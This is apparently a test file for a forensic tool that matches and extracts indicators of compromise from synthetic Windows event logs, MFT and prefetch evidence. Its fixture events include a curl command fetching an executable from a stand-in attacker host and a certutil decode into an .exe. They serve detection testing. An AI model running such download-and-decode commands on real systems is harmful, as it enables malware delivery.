import { createHash } from 'node:crypto';
import { beforeAll, describe, expect, it } from 'vitest';
import { allAt, writeMft } from '../../../resources/demo/generator/mft-writer';
import { writePrefetch } from '../../../resources/demo/generator/prefetch-writer';
import { at, processStart, security, writeEvtx } from '../../support/events';
import { toolsOver } from '../../support/tools';

const MD5 = 'a3f1c2d4e5b60718293a4b5c6d7e8f90';
const PROGRAM = Buffer.from('MZ, and nothing that a parser reads');
const PROGRAM_SHA256 = createHash('sha256').update(PROGRAM).digest('hex');
const CMD = 'C:\\Windows\\System32\\cmd.exe';

const EVENTS = [
  security(4624, 0, { IpAddress: '10.0.0.15' }),
  security(4624, 1, { IpAddress: '::ffff:203.0.113.7' }),
  security(4624, 2, { IpAddress: '2001:db8:0:0:0:0:0:5' }),
  processStart(3, CMD, 'curl https://CDN.Bad.example/kit/a.bin -o "C:\\Users\\Public\\my kit\\a.exe"'),
  processStart(4, CMD, 'ping notgood.example & ping good.example.org\nnext.example'),
  processStart(5, CMD, 'C:\\App\\198.51.100.1\\a.exe Version=198.51.100.2 \\\\198.51.100.3\\c$ mail boss@corp.example'),
  security(1, 6, { Hashes: `MD5=${MD5.toUpperCase()},IMPHASH=${'b'.repeat(32)}`, FileVersion: '198.51.100.4' }),
  security(13, 7, { TargetObject: 'HKU\\S-1-5-21-1-2-3-1001\\Software\\Kit\\Id' }),
  processStart(8, 'C:\\Windows\\System32\\certutil.exe', 'certutil -decode C:\\Temp\\in.txt C:\\Temp\\out.exe'),
];

describe('indicators', () => {
  let tools;
  beforeAll(async () => {
    const files = ['C:\\Users\\dana\\AppData\\Roaming\\drop.dll', 'C:\\Kit\\run.exe'];
    const evidence = {
      'one/C/Windows/System32/winevt/Logs/Security.evtx': writeEvtx(EVENTS),
      'one/C/$MFT': writeMft(files.map((path) => ({ path, si: allAt(at(0)) }))),
      'two/C/Windows/Prefetch/RUN.pf': writePrefetch({ path: 'C:\\Kit\\run.exe', runs: [at(9)] }),
      'two/C/Users/Public/x.exe': PROGRAM,
    };
    tools = await toolsOver(evidence, { rules: 'built-in' });
  });
  const seen = (...indicators) => tools.rows('match_iocs', { indicators });

  it.each([
    ['10.0.0.15', '10.0.0.1'],
    ['203[.]0[.]113[.]7', '3.0.113.7'],
    ['2001:DB8::5', '2001:db8::50'],
    ['10.0.0.8/29', '10.0.0.16/28'],
    ['bad.example', 'good.example'],
    ['next.example', 'example.org.example'],
    ['hxxp://cdn.bad[.]example/kit/a.bin', 'https://cdn.bad.example/kit/a.b'],
    ['boss@corp.example', 'oss@corp.example'],
    ['198.51.100.3', '198.51.100.1'],
    ['198.51.100.0/29', '198.51.100.2'],
    [MD5, MD5.replace('a3', 'b3')],
    ['c:\\users\\public\\MY KIT\\a.exe', 'C:\\Public\\my kit\\a.exe'],
    ['%APPDATA%\\drop.dll', '%LOCALAPPDATA%\\drop.dll'],
    ['DROP.DLL', 'rop.dll'],
    ['HKEY_CURRENT_USER\\Software\\Kit', 'HKLM\\Software\\Kit'],
    ['out.exe', '198.51.100.4'],
  ])('match %s, but not %s', async (present, absent) => {
    expect(await seen(present)).toMatchObject([{ host: 'WS1', count: 1, level: 'high' }]);
    expect(await seen(absent)).toEqual([]);
  });

  it('give one row for each indicator and host, whatever the volume is called and however often it is listed', async () => {
    const rows = await seen('D:\\kit\\RUN.exe', 'd:\\kit\\run.exe');
    expect(rows.map(({ host, artifacts }) => [host, artifacts])).toEqual([
      ['WS1', ['mft']],
      ['two', ['prefetch']],
    ]);
    expect(rows[1].told).toMatch(
      /^The path d:\\kit\\run.exe was seen in 1 record of two\/C\/Windows\/Prefetch\/RUN.pf, first at .* rests on the examiner's list/,
    );
    expect(await tools.rows('match_iocs', { indicators: ['run.exe'], host: 'two' })).toHaveLength(1);
  });

  it('match the hash of a file that no parser reads, and cite its bytes', async () => {
    const [lead] = await seen(PROGRAM_SHA256.toUpperCase());
    expect(lead).toMatchObject({
      host: 'two',
      told: expect.stringContaining('evidence file two/C/Users/Public/x.exe'),
    });
    expect(await tools.rows('get_record', { record_refs: lead.record_refs })).toMatchObject([
      { source_sha256: PROGRAM_SHA256, source_offset: 0, source_length: PROGRAM.length, timestamps: [] },
    ]);
  });

  it('are found among thousands that are absent', async () => {
    const absent = Array.from({ length: 3000 }, (_, n) => [`h${n}.example`, `C:\\x\\${n}.exe`]).flat();
    expect((await seen(...absent, 'bad.example')).map(({ indicator }) => indicator)).toEqual(['bad.example']);
  });

  it('must each be one', async () => {
    await expect(seen('bad.example', 'or worse')).rejects.toThrow(/expected one indicator/);
  });

  it('are extracted from given records, without stock paths, private addresses or import hashes', async () => {
    const events = await tools.rows('search_timeline', { artifact: 'evtx' });
    const record_refs = [0, 1, 3, 6].map((position) => events[position].record_ref);
    const values = async (more) =>
      (await tools.rows('extract_iocs', { record_refs, ...more })).map(({ value }) => value);
    expect(await values()).toEqual([
      'https://cdn.bad.example/kit/a.bin',
      'cdn.bad.example',
      '203.0.113.7',
      MD5,
      'c:\\users\\public\\my kit\\a.exe',
    ]);
    expect(await values({ with_private: true })).toContain('10.0.0.15');
  });

  it('are extracted from the detections at or above a level', async () => {
    expect(await tools.rows('extract_iocs', { host: 'WS1' })).toContainEqual(
      expect.objectContaining({ value: 'c:\\temp\\out.exe', count: 1, record_refs: [expect.any(String)] }),
    );
    expect(await tools.rows('extract_iocs', { min_level: 'critical' })).toEqual([]);
  });
});
